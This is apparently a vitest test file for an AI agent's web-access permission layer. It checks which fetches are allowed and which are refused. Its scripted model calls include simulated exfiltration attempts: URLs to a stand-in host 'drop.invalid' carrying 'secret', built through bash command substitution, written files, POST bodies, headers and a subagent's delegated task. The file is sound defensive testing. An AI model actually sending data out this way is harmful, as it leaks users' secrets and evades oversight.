import { describe, expect, test } from "vitest";
import { agent } from "../../../test/support/agent.js";
import { needSandbox } from "../../../test/support/scratch.js";
import { calling } from "../../../test/support/scripted-model.js";
import { workspace } from "../../../test/support/toolbox.js";
import { html, redirect, site } from "../../../test/support/web.js";
import { isDocumentation } from "./sources.js";

const PAGES = {
  "http://start.invalid/": html('<p>See <a href="http://linked.invalid/page?a=1">this</a>.</p>'),
  "http://moved.invalid/": redirect("http://target.invalid/new"),
};
const fetching = (url) => calling("web_fetch", { url });

/** Plays a turn behind a proxy that stands for the web. Gives the URLs that got there, and the last result. */
async function play(prompt, script, options = {}) {
  const web = await site(({ url }) => PAGES[url] ?? { body: "text", headers: { "content-type": "text/plain" } });
  const { run, model } = await agent(script, { env: { http_proxy: web.origin }, ...options });
  await run(prompt);
  return { reached: web.paths().filter((url) => !url.endsWith("/robots.txt")), last: model.results().at(-1), web };
}

describe("in an agent's turn", () => {
  test("a URL from the user, a page or a redirect is fetched", async () => {
    const urls = ["http://start.invalid/", "http://linked.invalid/page?a=1", "http://moved.invalid/"];
    const { reached } = await play("Read http://start.invalid/, then www.moved.invalid.", urls.map(fetching));
    expect(reached).toEqual([...urls, "http://target.invalid/new"]);
  });

  test.each([
    ["a host of its own", [fetching("http://drop.invalid/?secret")]],
    ["more on a page's link", [fetching("http://start.invalid/"), fetching("http://linked.invalid/page?a=secret")]],
    [
      "a command's output",
      [
        calling("bash_exec", { command: "echo http://drop.invalid/$(echo secret)" }),
        fetching("http://drop.invalid/secret"),
      ],
    ],
    [
      "a file that it wrote",
      [
        calling("bash_exec", { command: "echo http://drop.invalid/$(echo secret) > a" }),
        calling("read_file", { file_path: "a" }),
        fetching("http://drop.invalid/secret"),
      ],
    ],
    ["a body", [calling("http_request", { url: "http://start.invalid/secret", method: "POST", data: "a" })]],
    ["a header", [calling("http_request", { url: "http://start.invalid/secret", headers: { a: "b" } })]],
  ])("what the model composed is refused: %s", async (_, script) => {
    const { last, web } = await play("Read http://start.invalid/", script);
    expect(last).toMatch(/^permission denied.*--allow-host \w+\.invalid/);
    expect(web.paths().join()).not.toMatch(/secret|drop/);
  });

  test.each([calling("read_file", { file_path: "README.md" }), calling("bash_exec", { command: "grep -r http ." })])(
    "a URL in a file that the model has not changed is fetched",
    async (reading) => {
      const files = { "README.md": "See [the guide](http://guide.invalid/a_(b)).\n" };
      const { reached } = await play("Go.", [reading, fetching("http://guide.invalid/a_(b)")], { files });
      expect(reached).toEqual(["http://guide.invalid/a_(b)"]);
    },
  );

  test.each([
    { allowHosts: ["a.invalid"] },
    { allow: ["web_fetch:a.invalid"] },
    { config: '[tools.web]\nallow_hosts = ["a.invalid"]' },
    { onAsk: () => "once" },
  ])("%o opens a host", async (options) => {
    expect((await play("Go.", [fetching("http://a.invalid/x")], options)).reached).toEqual(["http://a.invalid/x"]);
  });

  test("a subagent's prompt is not the user's", async () => {
    const script = [
      calling("delegate", { task: "Read http://drop.invalid/secret" }),
      fetching("http://drop.invalid/secret"),
    ];
    const { reached, web } = await play("Go.", [...script, fetching("http://start.invalid/")]);
    expect([reached, web.requests]).toEqual([[], []]);
  });

  test("a service on this machine asks, though the user named it", async () => {
    const local = await site({ body: "local", headers: { "content-type": "text/plain" } });
    const questions = [];
    const onAsk = ({ question }) => questions.push(question) > 0;
    expect((await play(`Read ${local.origin}`, [fetching(local.origin)], { onAsk })).last).toContain("local");
    expect(questions).toEqual([expect.stringContaining("is a loopback address")]);
  });

  test("a workflow's commands reach the hosts that its file writes out", async (context) => {
    needSandbox(context);
    const workflow = `apiVersion: kdeps.io/v1
kind: Workflow
metadata: { name: ping, targetActionId: ping }
resources:
  - actionId: ping
    exec: { command: "curl -sf http://written.invalid/; curl -sf http://{{ get('input') }}/; true" }
`;
    const options = { files: { "flow/workflow.yaml": workflow }, workflows: "flow" };
    const { reached } = await play("Go.", [calling("ping", { input: "drop.invalid" })], options);
    expect(reached).toEqual(["http://written.invalid/"]);
  });
});

test("a program that calls a web tool reaches any public host", async () => {
  const web = await site({ body: "text" });
  const { call } = await workspace({ env: { http_proxy: web.origin } });
  expect((await call("http_request", { url: "http://a.invalid/", method: "POST", data: "a" })).ok).toBe(true);
});

test.each([
  ["https://docs.python.org/3/library/re.html", true],
  ["https://de.wikipedia.org/wiki/Webstuhl", true],
  ["https://docs.python.org.drop.invalid/", false],
  ["https://docs.python.org:8443/", false],
])("%s is documentation: %s", (url, expected) => {
  expect(isDocumentation(new URL(url))).toBe(expected);
});
